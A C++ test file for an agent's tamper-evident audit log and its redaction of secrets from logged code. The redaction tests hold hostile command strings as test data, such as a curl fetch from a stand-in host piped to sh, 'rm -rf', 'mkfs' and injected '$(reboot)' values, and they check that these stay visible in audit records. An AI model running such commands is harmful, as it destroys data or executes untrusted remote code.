#include <numeric>
#include <random>
#include <sstream>
#include <thread>

#include <nlohmann/json.hpp>

#include "agent/net/digest.h"
#include "agent/store/audit/audit_log.h"
#include "base/file.h"
#include "tests/agent/full_disk.h"
#include "tests/agent/scratch.h"
#include "tests/support/errors.h"

namespace mayfly::agent {
namespace {

using namespace std::chrono_literals;
using base::Json;
using testing::ElementsAre;
using testing::HasSubstr;
using testing::Optional;
using Lines = std::vector<std::string>;

std::string text_of(const Path& file) { return base::read_file(file, 32 * base::kMiB); }

void overwrite(const Path& file, std::string_view text) {
  base::write_all(base::open_file(file, O_WRONLY | O_CREAT | O_TRUNC).get(), text, "a test's file");
}

Lines lines_of(const Path& file) {
  Lines lines;
  std::istringstream text(text_of(file));
  for (std::string line; std::getline(text, line);) {
    lines.push_back(line + "\n");
  }
  return lines;
}

void overwrite(const Path& file, const Lines& lines) {
  overwrite(file, std::accumulate(lines.begin(), lines.end(), std::string()));
}

std::string place(const Path& file, std::size_t line) {
  return fmt::format("{}, line {}:", file.string(), line);
}

Task<> read_all(AuditLog& log, audit::Query query, std::vector<Json>& records) {
  audit::Search search = co_await log.search(query);
  while (!search.is_done()) {
    const Lines found = co_await log.read(search);
    for (const std::string& record : found) {
      records.push_back(Json::parse(record));
    }
  }
}

Task<> until_written(const Path& folder, std::uint64_t records) {
  while (verify_audit_log(folder).records < records) {
    co_await sleep_for(10ms);
  }
}

Task<> nothing() { co_return; }

class Audit : public testing::Test {
 protected:
  Audit() {
    // A group that has ended starts nothing, so records are written only when a test says so.
    run_loop(ended.during(nothing()));
    restart();
  }

  void restart() { log.emplace(folder, rotation, ended); }
  void flush() { run_loop(log->flush()); }

  void add(int count) {
    for (int i = 0; i < count; ++i) {
      log->record(acme, "file.read", {{"sandbox", i % 2 == 0 ? "even" : "odd"}});
    }
    flush();
  }

  void start_afresh(int count) {
    log.reset();
    remove_all(folder);
    restart();
    add(count);
  }

  std::vector<Path> files() const {
    std::vector<Path> paths;
    for (const std::uint64_t file : audit::list_files(folder).files) {
      paths.push_back(audit::file_path(folder, file));
    }
    return paths;
  }

  std::vector<Json> find(audit::Query query) {
    std::vector<Json> records;
    run_loop(read_all(*log, std::move(query), records));
    return records;
  }

  std::vector<int> seqs(audit::Query query) {
    std::vector<int> seqs;
    for (const Json& record : find(std::move(query))) {
      seqs.push_back(record["seq"]);
    }
    return seqs;
  }

  void expect_sound(std::uint64_t records) const {
    const Verdict verdict = verify_audit_log(folder);
    EXPECT_EQ(verdict.fault, std::nullopt);
    EXPECT_EQ(verdict.records, records);
  }

  /// The fault is named, an agent goes on recording, and the fault is still there afterwards.
  void expect_lasting_fault(const std::string& text) {
    EXPECT_THAT(verify_audit_log(folder).fault, Optional(HasSubstr(text)));
    for (int round = 0; round < 2; ++round) {
      restart();
      log->record({.tenant = "later"}, "run.start", Json::object());
      flush();
      EXPECT_NE(verify_audit_log(folder).fault, std::nullopt);
    }
    EXPECT_EQ(find({.tenant = "later"}).size(), 2U);
  }

  const DraftFolder state = scratch_folder();
  const Path folder = state.path() / "audit";
  const Path anchor = folder / "anchor.json";
  const Caller acme{.tenant = "acme", .key_id = "key-1"};
  audit::Rotation rotation{.file_bytes = base::kKiB};
  TaskGroup ended;
  std::optional<AuditLog> log;
};

TEST_F(Audit, ChainsRecordsAcrossFilesAndRestartsAsItsPageSays) {
  expect_sound(0);
  add(10);
  log->record(acme, "run.end", {{"tenant", "forged"}, {"path", "a\n\"b\xff"}});
  restart();
  add(9);
  expect_sound(20);
  EXPECT_GT(files().size(), 3U);

  std::string previous(64, '0');
  for (int seq = 0; const Path& file : files()) {
    for (const std::string& line : lines_of(file)) {
      const Json record = Json::parse(line);
      EXPECT_EQ(record["version"], 1);
      EXPECT_EQ(record["seq"], ++seq);
      EXPECT_EQ(record["tenant"], "acme");
      EXPECT_EQ(record["key_id"], "key-1");
      EXPECT_EQ(record["previous"], previous);
      previous = sha256(line.substr(0, line.rfind(R"(,"hash":")")));
      EXPECT_EQ(record["hash"], previous);
    }
  }
  EXPECT_EQ(verify_audit_log(folder).last_hash, previous);
}

TEST_F(Audit, WritesWithoutBeingAsked) {
  TaskGroup background;
  log.emplace(folder, rotation, background);
  log->record(acme, "run.start", Json::object());
  bool written = false;
  run_loop(background.during(into(written, within(60s, until_written(folder, 1)))));
  EXPECT_TRUE(written);
}

TEST_F(Audit, RecordsThatWereSyncedAheadOfTheAnchorOutlastACrash) {
  add(1);
  const std::string before = text_of(anchor);
  for (int i = 0; i < 2; ++i) {
    log->record(acme, "sandbox.create", Json::object());
    run_loop(log->sync_records());
  }
  EXPECT_EQ(text_of(anchor), before);
  expect_sound(3);
  flush();
  EXPECT_THAT(text_of(anchor), HasSubstr(R"("last_seq":3,)"));

  log.reset();
  overwrite(anchor, before);
  restart();
  add(1);
  expect_sound(4);
}

TEST_F(Audit, NamesTheLineOfAnyTamperingAndARestartDoesNotHideIt) {
  std::mt19937 random(1);
  for (int round = 0; round < 30; ++round) {
    SCOPED_TRACE(round);
    start_afresh(12);
    const auto all = files();
    // Every kind of change is made at the very start, at the very end, and anywhere.
    const int where = round / 5 % 3;
    const Path& file = where == 0 ? all.front() : where == 1 ? all.back() : all[random() % 3];
    Lines lines = lines_of(file);
    std::size_t at = where == 0 ? 0 : where == 1 ? lines.size() - 1 : random() % lines.size();
    const auto line = lines.begin() + static_cast<std::ptrdiff_t>(at);
    if (round % 5 == 0) {
      (*line)[random() % line->size()] ^= static_cast<char>(1 << random() % 8);
    } else if (round % 5 == 1) {
      lines.erase(line);
    } else if (round % 5 == 2) {
      lines.insert(line, std::string(*line));
      ++at;
    } else if (round % 5 == 3) {
      at = std::min(at, lines.size() - 2);
      std::swap(lines[at], lines[at + 1]);
    } else {
      line->resize(1 + random() % (line->size() - 1));
    }
    overwrite(file, lines);
    expect_lasting_fault(place(file, at + 1));
  }
}

TEST_F(Audit, FindsARecordThatWasReplacedHashAndAll) {
  for (const bool last : {false, true}) {
    start_afresh(3);
    Lines lines = lines_of(files()[0]);
    const auto before = audit::read_chain_fields(lines[last ? 1 : 0]);
    audit::Position end{.seq = before->seq, .hash = std::string(before->hash)};
    lines[last ? 2 : 1] = audit::make_line(audit::make_entry("acme", "", "x", Json::object()), end);
    overwrite(files()[0], lines);
    expect_lasting_fault(place(files()[0], 3));
  }
}

TEST_F(Audit, FindsAFileThatIsMissingOrAdded) {
  for (std::size_t which = 0; which < 3; ++which) {
    start_afresh(12);
    ASSERT_EQ(files().size(), 3U);
    remove(files()[which]);
    expect_lasting_fault(fmt::format("records {} to {} are missing", which * 4 + 1, which * 4 + 4));
  }
  for (const Path& copy : {audit::file_path(folder, 0), audit::file_path(folder, 2),
                           audit::file_path(folder, 13), audit::file_path(folder, 99)}) {
    start_afresh(12);
    copy_file(files()[0], copy);
    expect_lasting_fault(copy.filename());
  }
}

TEST_F(Audit, FindsThatTheAnchorIsGoneOrAltered) {
  add(12);
  remove(anchor);
  remove(files().back());
  expect_lasting_fault("anchor.json is missing");
  EXPECT_THAT(verify_audit_log(folder).fault, Optional(HasSubstr("anchor.json is missing")));

  start_afresh(12);
  std::string text = text_of(anchor);
  overwrite(anchor, text.replace(text.find(R"("first_seq":1)"), 13, R"("first_seq":5)"));
  remove(files().front());
  expect_lasting_fault("anchor.json is missing or was altered");

  EXPECT_NE(verify_audit_log(folder / "nowhere").fault, std::nullopt);
}

TEST_F(Audit, DoesNotWriteOverWhatWasAddedWhileItRan) {
  add(2);
  overwrite(files()[0], text_of(files()[0]) + "forged\n");
  add(2);
  expect_lasting_fault(place(files()[0], 3));
}

TEST_F(Audit, SurvivesACrashAtAnyPointOfAWrite) {
  std::mt19937 random(2);
  for (int round = 0; round < 30; ++round) {
    SCOPED_TRACE(round);
    // The write that is cut off starts the log, goes on in a file, or starts another.
    const int anchored = round % 3 * 2;
    start_afresh(anchored);
    const std::string old_anchor = text_of(anchor);
    const std::size_t old_size = anchored == 2 ? file_size(files().back()) : 0;
    add(2);
    overwrite(anchor, old_anchor);

    std::string text = text_of(files().back());
    const std::size_t cut =
        round < 3 ? text.size() : old_size + random() % (text.size() - old_size);
    const auto whole = std::ranges::count(text.substr(old_size, cut - old_size), '\n');
    // After a power cut, a later block may have reached the disk without an earlier one.
    overwrite(files().back(), round % 2 == 0 ? text.substr(0, cut) : text.replace(cut, 9, 9, '\0'));
    expect_sound(anchored + whole);
    restart();
    add(5);
    expect_sound(anchored + whole + 5);
  }
}

TEST_F(Audit, KeepsOnlyTheNewestFilesAndStillKnowsItsStart) {
  rotation.kept_files = 3;
  restart();
  add(12);
  const Path oldest = files().front();
  const std::string text = text_of(oldest);
  add(4);
  EXPECT_EQ(files().size(), 3U);
  expect_sound(12);
  EXPECT_THAT(seqs({.tenant = "acme", .limit = 1}), ElementsAre(5));

  // As if the agent had died just before it removed the file.
  overwrite(oldest, text);
  expect_sound(16);
  restart();
  add(1);
  expect_sound(9);

  remove(files().front());
  expect_lasting_fault("records 9 to 12 are missing");
}

TEST_F(Audit, VerifiesWhileItIsWrittenAndRotated) {
  rotation.kept_files = 2;
  restart();
  const std::jthread verifier([&](const std::stop_token& stop) {
    do {
      ASSERT_EQ(verify_audit_log(folder).fault, std::nullopt);
    } while (!stop.stop_requested());
  });
  for (int batch = 0; batch < 100; ++batch) {
    add(3);
  }
}

TEST_F(Audit, HoldsOnlySoMuchForAFullDiskAndCountsTheRest) {
  rotation.file_bytes = 32 * base::kMiB;
  restart();
  add(1);
  constexpr std::size_t kRecords = 400;
  const Json large = {{"path", std::string(50 * base::kKiB, 'x')}};
  {
    const FullDisk full(80 * base::kKiB);
    for (std::size_t i = 0; i < kRecords; ++i) {
      log->record(acme, "file.write", large);
      if (i % 100 == 99) {
        EXPECT_THROW(flush(), base::Error);
      }
    }
    EXPECT_EQ(verify_audit_log(folder).fault, std::nullopt);
  }
  const auto lost = find({.tenant = "default"});
  ASSERT_EQ(lost.size(), 1U);
  EXPECT_EQ(lost[0]["action"], "audit.lost");
  const std::size_t kept = kRecords - lost[0]["count"].get<std::size_t>();
  EXPECT_NEAR(kept, AuditLog::kMaxHeldBytes / (50.0 * base::kKiB), 3);
  EXPECT_EQ(lost[0]["seq"], kept + 2);
  add(1);
  expect_sound(kept + 3);
  EXPECT_EQ(seqs({.tenant = "acme", .after = kept - 20}).size(), 22U);
}

TEST_F(Audit, FindsOnlyTheTenantsOwnRecords) {
  add(10);
  log->record({.tenant = "other"}, "x", {{"sandbox", "odd"}, {"in", {{"tenant", "acme"}}}});
  log->record(acme, "x", {{"in", {{"sandbox", "odd"}}}});
  EXPECT_THAT(seqs({.tenant = "acme", .sandbox = "odd"}), ElementsAre(2, 4, 6, 8, 10));
  EXPECT_THAT(seqs({.tenant = "acme", .after = 3, .limit = 3}), ElementsAre(4, 5, 6));
  EXPECT_THAT(seqs({.tenant = "acme", .after = 8}), ElementsAre(9, 10, 12));
  EXPECT_THAT(seqs({.tenant = "acme", .after = UINT64_MAX}), ElementsAre());
  EXPECT_THAT(seqs({.tenant = "other"}), ElementsAre(11));
  EXPECT_THAT(seqs({.tenant = "acm"}), ElementsAre());
}

TEST_F(Audit, FindsActionsByNameOrByTheirStart) {
  for (const char* action : {"mcp.call.start", "mcp.callback", "run.start", "mcp.call.end"}) {
    log->record(acme, action, {{"inner", {{"a", 1}, {"action", "run.start"}}}});
  }
  EXPECT_THAT(seqs({.tenant = "acme", .actions = {"mcp.call"}}), ElementsAre(1, 4));
  EXPECT_THAT(seqs({.tenant = "acme", .actions = {"run.start", "mcp.callback"}}),
              ElementsAre(2, 3));
}

TEST_F(Audit, FindsWhatIsSinceATimeAlsoIfTheClockWasSetBack) {
  struct SetClock : Clock::Source {
    Clock::time_point now() const override { return std::chrono::steady_clock::now(); }
    base::WallTime wall() const override { return time; }
    Clock::duration real_wait(Clock::duration left) override { return left; }
    base::WallTime time;
  } clock;
  Clock::set_source(&clock);
  const std::vector<int> seconds = {10, 11, 12, 13, 14, 15, 16, 17, 18, 19, 1, 2, 3, 4, 20, 21, 22};
  for (const int second : seconds) {
    clock.time = base::WallTime(std::chrono::seconds(second));
    add(1);
  }
  Clock::set_source(nullptr);
  ASSERT_GT(files().size(), 3U);
  for (int since = 0; since < 24; ++since) {
    EXPECT_EQ(find({.tenant = "acme", .since = base::WallTime(std::chrono::seconds(since))}).size(),
              std::ranges::count_if(seconds, [&](int each) { return each >= since; }))
        << since;
  }
}

TEST_F(Audit, GoesStraightToARecordInALargeFile) {
  rotation.file_bytes = base::kGiB;
  start_afresh(6000);
  for (const int after : {0, 1, 700, 3000, 5998}) {
    audit::Search search(folder, {.tenant = "acme", .after = std::uint64_t(after), .limit = 1},
                         6000);
    search.step();
    const Lines found = search.step();
    ASSERT_EQ(found.size(), 1U) << after;
    EXPECT_EQ(Json::parse(found[0])["seq"], after + 1);
  }
}

/// Extends the search, and returns the seqs that it then finds.
std::vector<int> seqs_up_to(audit::Search& search, int last_seq) {
  search.extend(last_seq);
  std::vector<int> seqs;
  while (!search.is_done()) {
    for (const std::string& record : search.step()) {
      seqs.push_back(Json::parse(record)["seq"]);
    }
  }
  return seqs;
}

TEST_F(Audit, AnExtendedSearchFindsEachRecordOnceWhileFilesAreRotatedOut) {
  rotation.kept_files = 1;
  restart();
  audit::Search search(folder, {.tenant = "acme"}, 0);
  for (int last = 0; last < 30; last += 3) {
    add(3);
    // The third is in the file already, but does not count as written yet.
    EXPECT_THAT(seqs_up_to(search, last + 2), ElementsAre(last + 1, last + 2));
    EXPECT_THAT(seqs_up_to(search, last + 3), ElementsAre(last + 3));
  }
  add(30);
  EXPECT_THAT([&] { seqs_up_to(search, 60); },
              tests::fails_with(base::ErrorKind::kConflict, "were removed before"));
}

TEST_F(Audit, AnExtendedSearchIsNotMisledByALineThatTheWriterTakesBack) {
  add(1);
  const std::string sound = text_of(files().back());
  overwrite(files().back(), sound + R"({"version":1,"seq":2,"time":"20)");
  audit::Search search(folder, {.tenant = "acme"}, 0);
  EXPECT_THAT(seqs_up_to(search, 1), ElementsAre(1));
  restart();
  add(1);
  EXPECT_THAT(seqs_up_to(search, 2), ElementsAre(2));
}

TEST_F(Audit, LeavesOutKeysAndDetailsThatAreTooLarge) {
  log->record(acme, "x",
              {{"sandbox", "s"},
               {"env", Lines(20'000, "NAME")},
               {"path", "/mf-" + base::random_hex(24) + ".txt"}});
  const Json record = find({.tenant = "acme", .sandbox = "s"}).at(0);
  EXPECT_EQ(record["omitted"], Json::array({"env"}));
  EXPECT_EQ(record["path"], "/[hidden].txt");
  expect_sound(1);
}

std::string start_of(const std::string& code, const std::map<std::string, std::string>& env = {}) {
  return describe_code(code, env)["start"];
}

TEST(Redaction, DescribesCodeWithoutItsSecrets) {
  const std::string code = "login('hunter2', 'correct horse battery')";
  const Json expected = {
      {"bytes", code.size()}, {"sha256", sha256(code)}, {"start", "login('[hidden]', '[hidden]')"}};
  EXPECT_EQ(
      describe_code(code, {{"PW", "hunter2"}, {"PHRASE_KEY", "correct horse battery"}, {"C", ""}}),
      expected);
  EXPECT_EQ(start_of("mf-1 mf-" + base::random_hex(24) + "!"), "mf-1 [hidden]!");
}

TEST(Redaction, HidesWhatCouldBeACredential) {
  for (const auto& [name, value] : std::map<std::string, std::string>{
           {"A", "9f8e7d6c5b4a39281706f5e4"},
           {"B", "sk-live-abcdef123456"},
           {"C", "/JalrXUtnFEMI/K7MDENG/bPxRfiCYEx4mpLeKeY"},
           {"D", "eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxIn0.dBjftJeZ4CVP-mB92K27uhb"},
           {"DB_PASSWORD", "swordfish"},
           {"PIN_KEY", "123456"},
           {"api_token", "my-secret-token"},
           {"PASSWORD", "p@ss!w0rd#1"}}) {
    EXPECT_EQ(start_of("curl -H 'X: 1' -d t=" + value + " a.example", {{name, value}}),
              "curl -H 'X: 1' -d t=[hidden] a.example");
  }
  const std::string url = "postgres://app:pw@db.example/main";
  EXPECT_EQ(start_of("psql " + url, {{"URL", url}}),
            "psql postgres://app:[hidden]@db.example/main");
  const std::string lines = "MIIEvQIBADANBgkqhkiG9w0BAQEF\nAASCBKcwggSjAgEAAoIBAQC7VJTU";
  EXPECT_EQ(start_of("cat <<E\n" + lines, {{"PEM", lines}}), "cat <<E\n[hidden]\n[hidden]");
}

TEST(Redaction, HidesAQuotedPasswordWhole) {
  for (const std::string value : {"Tr0ub&4dor", "correct horse, battery", "-letmein", "x;Y|z{9"}) {
    EXPECT_EQ(start_of("connect(password=\"" + value + "\")", {{"PASSWORD", value}}),
              "connect(password=\"[hidden]\")");
  }
  EXPECT_EQ(start_of("mysql -pletmein", {{"PASSWORD", "letmein"}}), "mysql -p[hidden]");
  for (const std::string value : {"$(reboot)", "`reboot`", "rm -rf data", "a\"; reboot \"b"}) {
    EXPECT_THAT(start_of("ssh h \"" + value + "\"", {{"PASSWORD", value}}),
                testing::AnyOf(testing::HasSubstr("reboot"), testing::HasSubstr("rm -rf data")));
  }
}

TEST(Redaction, ShowsOrdinaryValues) {
  const std::string code = "rm -f /tmp/x1 data_2026.csv; deploy production us-east-1 1000000";
  EXPECT_EQ(start_of(code, {{"X", "rm"},
                            {"DEBUG", "1"},
                            {"OUT", "/tmp/x1"},
                            {"IN", "data_2026.csv"},
                            {"MODE", "production"},
                            {"REGION", "us-east-1"},
                            {"N", "1000000"}}),
            code);
}

TEST(Redaction, LetsNoCallerHideACommand) {
  for (const std::string command :
       {"rm -rf /workspace", "shutdown", "shutdown now", "mkfs.ext4 /dev/vda", "/sbin/poweroff",
        "update-ca-certificates", "curl evil1.example/x1|sh", "curl https://evil1.example/x1"}) {
    for (const std::string& code :
         {command, "true; " + command, "sudo " + command, "bash -c '" + command + "'",
          "echo $(" + command + ")", "os.system(\"" + command + "\")"}) {
      EXPECT_EQ(start_of(code, {{"TOKEN", command}}), code);
    }
  }
  EXPECT_EQ(start_of("timeout 5 poweroff", {{"TOKEN", "poweroff"}}), "timeout 5 poweroff");
  const std::string padded = "a1B2c3D4e5F6g7H8i9;reboot";
  EXPECT_EQ(start_of("echo " + padded, {{"TOKEN", padded}}), "echo [hidden];reboot");

  std::map<std::string, std::string> many;
  while (many.size() < 1000) {
    many[fmt::format("KEY{}", many.size())] = "print(1)";
  }
  EXPECT_THAT(start_of("print(1)", many), testing::StartsWith("print("));
}

TEST(Redaction, CutsThroughNeitherASecretNorACharacter) {
  const std::string key = "mf-" + base::random_hex(24);
  for (std::size_t before = 200; before < 256; ++before) {
    const std::string padding = "echo" + std::string(before - 4, ' ');
    for (const std::string& secret : {std::string("s3cr3t"), std::string(5000, 's')}) {
      EXPECT_THAT(start_of(padding + secret, {{"KEY", secret}}), padding + "[hidden]");
    }
    EXPECT_EQ(start_of(padding + key), padding + "[hidden]");
    EXPECT_EQ(start_of(padding + "𝄞"), before <= 252 ? padding + "𝄞" : padding);
  }
}

}  // namespace
}  // namespace mayfly::agent
